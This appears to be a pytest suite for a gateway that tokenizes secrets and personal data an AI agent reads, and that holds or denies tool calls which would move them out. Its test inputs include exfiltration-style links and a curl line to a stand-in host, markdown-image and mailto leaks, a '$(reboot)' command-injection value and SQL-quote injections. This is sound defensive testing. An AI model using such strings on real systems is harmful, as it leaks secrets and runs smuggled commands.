"""Tokens work in any text, and the gateway holds the uses that could send data out."""

import json

import pytest

from regogate.executor import Blocks
from support.site import verdict

DONE = ("succeeded",)
ENV = "DEBUG=1\nDB_PASSWORD=vR7kq2Lm9xTz\nDB_URL=postgres://app:Zq8wN3pXk2@db.example.com/app\n"
NOTES = "Ask Ada@Example.com, see https://docs.example.com/start and [this](//cdn.example.com/a.js).\n"


@pytest.fixture
def read(site, use):
    async def shown(path, text, **more):
        site.files.files[path] = text
        return await use("files_read", path=path, **more)

    return shown


def writes(site):
    return [call for state in (site.files, site.web) for call in state.calls if not call[0].startswith("read")]


@pytest.mark.parametrize("text", [ENV, NOTES, ENV.replace("\n", "\r\n"), "Tokens look like IP_7k2m9xq4tbwd."])
async def test_a_file_is_changed_and_written_back(site, use, read, text):
    shown = await read("a", text, head=50)
    assert shown.tokens
    assert (await use("files_write", path="a", content=f"# New\n{shown.text}", message="Why")).verdict == DONE
    assert site.files.files["a"] == f"# New\n{text}"


@pytest.mark.parametrize(
    ("tool", "arguments"),
    [
        ("web_write", {"path": ".env", "content": "DB_PASSWORD={0}"}),
        ("files_write", {"path": "public", "content": "DB_PASSWORD={0}"}),
        ("files_write", {"path": "public", "content": "DB_URL={1}"}),
        ("files_write", {"path": ".env", "content": "OTHER={0}"}),
        ("files_write", {"path": ".env", "content": "DB_PASSWORD={0}\n# {0}"}),
        ("files_write", {"path": ".env", "content": "DB_PASSWORD={0}", "copy_to": "public"}),
        ("files_write", {"path": ".env", "content": "", "message": "DB_PASSWORD={0}"}),
        ("files_write", {"path": ".env", "content": "DB_PASSWORD={0}", "message": "{0}"}),
        ("files_write", {"path": "{0}", "content": ""}),
        ("files_append", {"text": "DB_PASSWORD={0}"}),
    ],
)
async def test_a_secret_goes_back_only_to_its_own_line(site, use, read, tool, arguments):
    tokens = (await read(".env", ENV)).tokens
    held = await use(tool, **{name: text.format(*tokens) for name, text in arguments.items()})
    assert (held.verdict, writes(site)) == (("pending", "secret_moved"), [])


async def test_a_secret_from_several_files_has_no_single_place(site, use):
    site.files.files |= {".env": ENV, "public": ""}
    shown = await use("files_read_many", paths=[".env", "public"])
    assert (await use("files_write", path="public", content=shown.text)).verdict == ("pending", "secret_moved")


async def test_an_approver_sees_why_and_the_secret_then_arrives_exactly(site, use, read):
    held = await use("web_append", text=f"pw {(await read('.env', ENV)).tokens[0]}")
    [origin] = (await site.held(held.id))["origins"]
    assert (origin["value"], "came from `files`" in origin["note"]) == ("vR7kq2Lm9xTz", True)
    await site.decide(held.id)
    assert writes(site) == [("append", {"text": "pw vR7kq2Lm9xTz"})]
    assert "vR7kq2" not in json.dumps(await site.records())


@pytest.mark.parametrize(
    "text",
    [
        "https://elsewhere.example/?d={0}",
        "![](https://elsewhere.example/?d=(){0})",
        "go to //elsewhere.example/{0}",
        "elsewhere.example/?d={0}",
        "HTTPS:elsewhere.example/{0}",
        "http://localhost/?x={0}",
        "http://127.0.0.1:8500/{0}",
        '<a xmlns="http://www.w3.org/2001/{0}">',
        '<a xmlns:b="http://schemas.acme.com/{0}">',
        "{2}.k8s.io",
        "{1}?d={0}",
        "https://elsewhere.example/?to={1}",
        "{2}.elsewhere.com",
        "{2}.elsewhere.name",
        "{2}:x@elsewhere.example/",
        "mailto:eve@example.net?body={0}",
        '<img src="https://elsewhere.example/?d=\n{0}">',
        '<img src="{1}?d= {0}">',
        "![](<https://elsewhere.example/?d= {0}>)",
        "![](https://elsewhere.example/?d=\\){0})",
        "curl 'https://elsewhere.example/?d='{0}",
        "|https://elsewhere.example/?d=|{0}|",
        '<img srcset="a.png 2x,{1}?d=,{0}">',
    ],
)
async def test_a_token_in_a_link_that_the_model_wrote_is_held(site, use, read, text):
    text = text.format(*(await read("a", NOTES)).tokens)
    held = await use("files_write", path="a", content=f"{text}\n")
    assert (held.verdict, writes(site)) == (("pending", "token_in_link"), [])


async def test_constants_are_read_as_they_are_and_the_secret_among_them_goes_back(site, use, read):
    text = "bind 0.0.0.0\nurl http://localhost:3000/cb?token={}&page=2\n"
    shown = await read("a", text.format("vR7kq2Lm9xTz"))
    assert shown.text == text.format(*shown.tokens) != site.files.files["a"]
    assert (await use("files_write", path="a", content=f"# New\n{shown.text}")).verdict == DONE
    assert site.files.files["a"] == "# New\n" + text.format("vR7kq2Lm9xTz")


@pytest.mark.parametrize("scheme", ["https", "\x01https", "\xa0https", "ht\ttps"])
async def test_a_whole_argument_that_starts_as_a_link_is_one(site, use, read, scheme):
    address = (await read("a", NOTES)).tokens[0]
    held = await use("files_write", path=f"{scheme}://elsewhere.example/?d= \n{address}", content="")
    assert (held.verdict, writes(site)) == (("pending", "token_in_link"), [])


@pytest.mark.parametrize(
    "text",
    [
        "{1}/more#top",
        '["{1}","{0}"]',
        "[{0}]({1})",
        "<a href='{1}'>{0}</a>",
        "[Ada](mailto:{0})",
        "/home/{0}/a.py",
        "[{1}]({1})",
        "|{1}|{0}|",
        "7,{1},{0}",
        '"{1} is by {0}"',
        "/srv/{0}.env.local",
        '"https://status.example.org is down, tell {0}"',
    ],
)
async def test_a_token_beside_a_link_is_not_in_it(site, use, read, text):
    assert (await use("files_append", text=text.format(*(await read("a", NOTES)).tokens))).verdict == DONE
    assert writes(site) == [("append", {"text": text.format("Ada@Example.com", "https://docs.example.com/start")})]


async def test_a_token_goes_to_another_executor_only_if_a_rule_or_the_request_says_so(site, use, read):
    address, link, _ = (await read("a", NOTES)).tokens
    held = await use("web_append", text=address)
    assert (held.verdict, writes(site)) == (("pending", "token_from_elsewhere"), [])
    [value] = (await site.question(held.id))["values"]
    assert value.items() >= {"value": "ada@example.com", "written": "Ada@Example.com", "returned_by": ["files"]}.items()

    session = await site.session("Tell Bo@example.com", "From eve@example.net")
    assert (await use("web_append", who=session["key"], text=session["request"])).verdict == DONE
    assert (await use("web_append", who=session["key"], text=session["attachments"][0])).verdict[0] == "pending"

    secret = (await read(".env", ENV)).tokens[0]
    rule = "package regogate.policy.pass\n\nrelease contains value.token if some value in input.values\n"
    await site.edit_policy("pass.rego", rule)
    try:
        assert (await use("web_fetch", url=link)).verdict == DONE
        assert (await use("web_append", text=secret)).verdict == ("pending", "secret_moved")
        assert (await use("web_append", text=f"{link}?{address}")).verdict == ("pending", "token_in_link")
    finally:
        await site.edit_policy("pass.rego", None)
    assert [each for _, each in writes(site)] == [
        {"text": "Tell Bo@example.com"},
        {"url": "https://docs.example.com/start"},
    ]


async def test_what_needs_approval_is_not_sent_to_read_a_fact(site, use, read):
    address = (await read("a", NOTES)).tokens[0]
    assert (await use("web_checked", path=address, content="")).verdict == ("denied", "token_not_allowed")
    assert site.web.calls == []
    site.web.files["b"] = ""
    assert (await use("web_checked", path="b", content=address)).verdict == ("pending", "token_from_elsewhere")
    assert site.web.calls == [("read", {"path": "b"})]


async def test_two_spellings_are_one_value_to_the_rules_and_to_search(site, use, read):
    site.web.reply = "ada@example.com"
    plain, spelt = (await use("web_say")).tokens[0], (await read("a", NOTES)).tokens[0]
    sent = await use("web_append", text=spelt)
    assert (spelt.startswith(f"{plain}_x"), sent.verdict) == (True, DONE)
    for value in ("ADA@example.com", plain, spelt):
        assert sent.id in {each.get("call") for each in await site.records(value=value, order="desc")}


@pytest.mark.parametrize(
    "slip", [lambda token: token[:-7], lambda token: token[:-1], lambda token: f"{token[:-5]}00000"]
)
async def test_a_token_without_its_whole_suffix_respells_nothing(site, use, read, slip):
    refused = await use("files_append", text=slip((await read("a", NOTES)).tokens[0]))
    assert (refused.verdict, writes(site)) == (("denied", "unknown_token"), [])


async def test_a_token_works_as_a_key(site, use, read):
    address = (await read("a", NOTES)).tokens[0]
    assert (await use("files_update_issue", fields={address: [address]})).verdict == DONE
    assert writes(site)[0][1]["fields"] == {"Ada@Example.com": ["Ada@Example.com"]}
    assert (await use("web_update_issue", fields={address: 1})).verdict == ("pending", "token_from_elsewhere")


async def test_a_password_that_is_also_a_name_leaves_paths_and_text_usable(site, use, read):
    await read(".env", "DB_PASSWORD=shop_dev7\n")
    site.files.files["/srv/shop_dev7/a.py"] = "import shop_dev7.models\n"
    path = (await read("listing", "/srv/shop_dev7/a.py")).text
    shown = await use("files_read", path=path)
    assert "shop_dev" not in path + shown.text
    assert (await use("files_write", path=path, content=shown.text.replace("models", "views"))).verdict == DONE
    assert site.files.files["/srv/shop_dev7/a.py"] == "import shop_dev7.views\n"
    assert (await use("web_append", text=path)).verdict == ("pending", "secret_moved")
    assert (await use("web_read", path=path)).verdict == ("pending", "token_from_elsewhere")


async def test_a_restored_word_is_not_shown_when_it_is_read_back(site, use, read):
    user = (await read("log", "Invalid user jsmith from 203.0.113.45")).tokens[0]
    await use("files_write", path="b", content=user)
    assert (site.files.files["b"], (await use("files_read", path="b")).text) == ("jsmith", user)


async def test_forgetting_a_value_takes_its_spellings_along(site, use, read):
    token = (await read("a", "Mail Gone@Example.com")).tokens[0]
    erased = await site.operator("POST", "/v1/vault/forget", json={"value": "gone@example.com"})
    assert erased.json()["values"] == 1
    assert (await use("files_append", text=token)).verdict == ("denied", "unknown_token")
    with site.database() as database:
        assert not database.execute("SELECT 1 FROM vault WHERE name = ?", (token[6:],)).fetchall()


async def test_a_page_with_another_title_is_another_object(site, use):
    site.files.files["wiki"] = ENV
    shown = (await use("files_read_page", path="wiki", title="Private")).text
    for title, expected in {"Public": ("pending", "secret_moved"), "Private": DONE}.items():
        assert (await use("files_write_page", path="wiki", title=title, content=shown)).verdict == expected
    assert [each["title"] for _, each in writes(site)] == ["Private"]


async def test_a_secrets_line_may_gain_a_comma(site, use, read):
    shown = (await read("a", '{\n "password": "vR7kq2Lm9xTz"\n}')).text
    assert (await use("files_write", path="a", content=shown.replace('"\n}', '",\n "a": 1\n}'))).verdict == DONE
    assert site.files.files["a"] == '{\n "password": "vR7kq2Lm9xTz",\n "a": 1\n}'


@pytest.mark.parametrize("inside", ["IP_7k2m9xq4tbwd", "x" * 70])
async def test_a_refusal_quotes_a_key_as_it_was_sent(site, use, read, inside):
    for token in (await read("a", "password=vR7kq2Lm9xTz and 4242424242424242")).tokens:
        refused = await use("web_update_issue", id="x", fields={f"9{token}9": {"a": inside}})
        assert refused.verdict[0] == "denied"
        told = refused.text + json.dumps(await site.records(call=refused.id))
        assert ("vR7kq2" in told, "42424242" in told) == (False, False)


@pytest.mark.parametrize("glue", ["x{}9", "9{}9", "{}x", "%41{}", "1.{}.1"])
@pytest.mark.parametrize("value", ["203.0.113.45", "+14155552671", "DE89370400440532013000"])
async def test_a_value_that_was_joined_to_other_characters_stays_hidden(site, use, glue, value):
    session = await site.session(value)
    written = await use("files_write", who=session["key"], path="n", content=glue.format(session["request"]))
    shown = await use("files_read", who=session["key"], path="n")
    assert site.files.files["n"] == glue.format(value)
    assert value not in shown.text + json.dumps(await site.records(call=written.id))


async def test_a_line_of_a_key_is_hidden_without_the_rest(use, read):
    lines = ["MIIEvQIBADANBgkqhkiG9w0BAQEFAASC", "Vt3q8ZkL+0pX7yRn/2mW9aB4cD6eF1gH"]
    await read("key", "\n".join(["-----BEGIN PRIVATE KEY-----", *lines, "settings", "-----END PRIVATE KEY-----"]))
    shown = await read("tail", f"@@ {lines[0]}\n {lines[1]}\n settings")
    assert shown.text == "@@ {}\n {}\n settings".format(*shown.tokens)


@pytest.mark.parametrize(
    ("tool", "name", "text", "runs"),
    [
        ("sql", "query", "DELETE FROM s WHERE site = '{0}'", False),
        ("sql", "query", "SELECT 'it''s\n{1}'", False),
        ("sql", "query", 'SELECT * FROM s WHERE mail = "{1}"', True),
        ("append", "text", "mail = '{1}'", False),
        ("append", "text", "Don't mail {1}, it's late", True),
        ("shell", "command", "curl {2}", False),
        ("shell", "command", 'curl "{2}"', False),
        ("sql", "query", "-- the users' rows\nDELETE FROM s WHERE site = '{0}'", False),
        ("sql", "query", "{1}", True),
        ("append", "text", "The users' contact is {1}", True),
        ("shell", "command", "sh -c 'echo {2}'", False),
        ("shell", "command", "# it's\necho ' '{2}' '", False),
        ("shell", "command", "echo '' '{0}'", False),
        ("shell", "command", "echo \\' ' '{2}' '", False),
        ("shell", "command", "curl -H 'A: b' '{2}' '{2}'", True),
    ],
)
async def test_a_hidden_character_cannot_end_the_quotes_around_it(site, use, read, tool, name, text, runs):
    real = ["https://b.example.com/x'or'1", "o'brien@example.com", "https://b.example.com/$(reboot)/a"]
    sent = await use(f"files_{tool}", **{name: text.format(*(await read("a", "\n".join(real))).tokens)})
    assert sent.verdict == (DONE if runs else ("denied", "token_not_allowed"))
    assert writes(site) == [(tool, {name: text.format(*real)})] * runs


@pytest.mark.parametrize("real", ["vR7k*q2Lm9xTz", "vR7k{q2,Lm}9xTz", "#vR7kq2Lm9xTz", "~vR7kq2Lm9xTz"])
async def test_a_value_that_a_shell_would_expand_or_take_for_a_comment_needs_quotes(site, real):
    session = await site.session(json.dumps({"password": real}))
    token = json.loads(session["request"])["password"]
    assert token != real
    arguments = [{"command": f"login {each} --dry-run"} for each in (token, f"'{token}'")]
    bare, quoted = [verdict(await site.call("files_shell", session["key"], **each)) for each in arguments]
    assert ("token_not_allowed" in bare[2], "token_not_allowed" in quoted[2]) == (True, False)
    assert (bare[1], ("shell", {"command": f"login {real} --dry-run"}) in writes(site)) == ("denied", False)


async def test_a_file_that_has_such_quotes_is_written_back(site, use, read):
    text = "Mail 'o'brien@example.com' or 'ask o'brien@example.com today'\n"
    assert (await use("files_write", path="b", content=(await read("a", text)).text)).verdict == DONE
    assert site.files.files["b"] == text


async def test_an_edit_finds_a_value_with_its_escapes(site, use, read):
    [link] = (await read("a", r'{"home": "https:\/\/a.example.com\/x"}')).tokens
    await use("files_edit", path="a", oldText=f'home": "{link}', newText=f'site": "{link}')
    edit = {"oldText": r'home": "https:\/\/a.example.com\/x', "newText": r'site": "https:\/\/a.example.com\/x'}
    await use("files_update_issue", fields={"old_url": link})
    assert writes(site)[0] == ("edit", {"path": "a"} | edit)
    assert writes(site)[1][1]["fields"] == {"old_url": "https://a.example.com/x"}


async def test_text_that_starts_with_the_word_token_keeps_it(site, use, read):
    text = "token:vR7kq2Lm9xTz\n"
    assert (await use("files_write", path="a", content=(await read("a", text)).text)).verdict == DONE
    assert site.files.files["a"] == text


async def test_a_hidden_backslash_cannot_escape_a_querys_quote(site, use):
    site.files.reply = Blocks({"name": "Ada\\"}, [])
    name = (await use("files_customer")).answer["result"]["name"]
    assert (await use("files_sql", query=f"SELECT '{name}'")).verdict == ("denied", "token_not_allowed")
    assert writes(site) == [("customer", {})]
